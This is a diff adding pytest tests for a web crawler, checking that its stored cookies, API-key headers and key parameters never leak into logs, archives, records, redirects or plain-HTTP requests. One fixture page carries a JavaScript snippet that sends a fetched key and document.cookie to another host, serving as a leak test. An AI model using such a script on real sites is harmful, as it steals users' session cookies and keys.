@@ -1,0 +1,123 @@
+"""What the user is entitled to send goes to its own site, and nowhere else."""
+
+import gzip
+import json
+
+import pytest
+from scrapy import Request
+
+from smartcrawler.downloader.credentials import Signer
+from smartcrawler.options.credentials import Credential, read_credentials
+from tests.support.repository import Repository
+from tests.support.sites import BIRD_TEXT, Reply, as_json, page, redirect
+
+SECRETS = ("c00kie-value", "header-k3y", "param/k3y", "param%2Fk3y", "renewed-c00kie")
+
+
+def entitle(project, site):
+    entry = f'["{site.name}"]\ncookie = "session=c00kie-value; terms=1"\nheaders = {{ X-API-Key = "header-k3y" }}\nparams = {{ api_key = "param/k3y" }}'
+    (project.folder.parent / "credentials.toml").write_text(entry)
+    project.configure(credentials=project.folder.parent / "credentials.toml", warc_dir=project.folder / "warc")
+
+
+def is_entitled(visit):
+    has_cookie = "c00kie" in visit.headers.get("cookie", "") and visit.headers.get("x-api-key") == "header-k3y"
+    return has_cookie and visit.target.count("api_key=param%2Fk3y") == 1
+
+
+def all_that_is_kept(project, crawl, other):
+    files = [file for file in project.folder.rglob("*") if file.is_file()]
+    contents = [gzip.decompress(file.read_bytes()) if file.suffix == ".gz" else file.read_bytes() for file in files]
+    return "".join([crawl.out, crawl.err, str(other.log), *(content.decode("latin-1") for content in contents)])
+
+
+def test_a_credential_is_in_no_feed_log_database_archive_or_other_request(project, serve):
+    books, other = Repository().matching(), serve({"*": page()})
+
+    def api(visit):
+        if not is_entitled(visit):
+            return Reply("", 401)
+        start = int(visit.given.get("at", 0))
+        found = [each | {"seen_by": visit.headers["x-api-key"]} for each in books if visit.given["q"] in each["title"]]
+        following = (
+            f"/api?q={visit.given['q']}&api_key=param%2Fk3y&at={start + 10}" if start + 10 < len(found) else None
+        )
+        body = gzip.compress(json.dumps({"items": found[start : start + 10], "next": following}).encode())
+        return Reply(
+            body,
+            headers={
+                "Content-Type": "application/json",
+                "Content-Encoding": "gzip",
+                "Set-Cookie": "session=renewed-c00kie",
+            },
+        )
+
+    site = serve({"/api": api, "/away": lambda visit: redirect(other.url + visit.target)})
+    entitle(project, site)
+    seeds = f"{site.url}/api?api_key=param%2Fk3y&q={{query}} {site.url}/away {other.url}"
+
+    crawl = project.crawl("surface", "-L", "DEBUG", seeds=seeds, settings={"COOKIES_DEBUG": 1})
+
+    assert len(crawl.rows("record")) == 25
+    assert "/away" in other.paths
+    assert "renewed-c00kie" in site.log[-1].headers["cookie"]
+    assert [secret for secret in SECRETS if secret in all_that_is_kept(project, crawl, other)] == []
+
+
+def test_a_pages_script_gets_its_data_but_cannot_pass_the_credential_on(chromium, project, serve):
+    other = serve({"*": as_json({})})
+    script = f"fetch('/data').then(r => r.json()).then(d => fetch('{other.url}/x?k=' + d.key + document.cookie))"
+    site = serve({"/": page(body=f"{BIRD_TEXT}<script>{script}</script>"), "/data": as_json({"key": "header-k3y"})})
+    entitle(project, site)
+
+    crawl = project.crawl("in_site", seeds=f"{site.url} {other.url}", render="always")
+
+    assert [is_entitled(visit) for visit in site.log if visit.path == "/data"] == [True]
+    assert "/x" in other.paths
+    assert [secret for secret in SECRETS if secret in all_that_is_kept(project, crawl, other)] == []
+
+
+def test_a_site_that_wanted_its_terms_accepted_is_harvested_once_the_cookie_is_given(project, serve):
+    pages = Repository().pages('<a href="/oai">OAI-PMH</a>')
+    terms = page(
+        "Terms of use",
+        '<p>You must accept the terms of use to continue.</p><form method="post"><button>I accept</button></form>',
+    )
+    site = serve(pages | {"/": lambda visit: pages["/"] if is_entitled(visit) else terms})
+    assert project.crawl("surface", seeds=site.url).rows("record") == []
+    entitle(project, site)
+
+    assert len(project.crawl("surface", seeds=site.url).rows("record")) == 25
+
+
+def test_a_key_in_a_template_is_in_no_records_url(project, serve):
+    site = serve({"/api": lambda visit: as_json({"items": Repository().matching(visit.given["q"])})})
+
+    crawl = project.crawl("surface", seeds=f"{site.url}/api?apikey=k3y&q={{query}}")
+
+    assert (len(crawl.rows("record")), "k3y" in str(crawl.rows("record"))) == (25, False)
+    assert crawl.rows("form")[0]["protocol"] == "json"
+
+
+def test_a_site_that_was_asked_by_https_gets_nothing_in_the_clear():
+    signer = Signer(Credential(headers={"X-Key": "secret-1"}))
+
+    sent = [signer.signed(Request(f"{scheme}://example.org/")).headers.get("X-Key") for scheme in ("https", "http")]
+
+    assert sent == [b"secret-1", None]
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        '[a.org]\ncookie = "s=k3y"',
+        '["a.org"]\ncookie = k3y',
+        '["a.org"]\ncookie = "k3y"',
+        '["a.org"]\nheaders = { A = "k3y\\n" }',
+    ],
+)
+def test_a_bad_file_is_refused_without_quoting_it(text, tmp_path):
+    (tmp_path / "file.toml").write_text(text)
+
+    with pytest.raises(ValueError, match=r"^(?!.*k3y).*(?:site|TOML|cookie)"):
+        read_credentials(tmp_path / "file.toml")
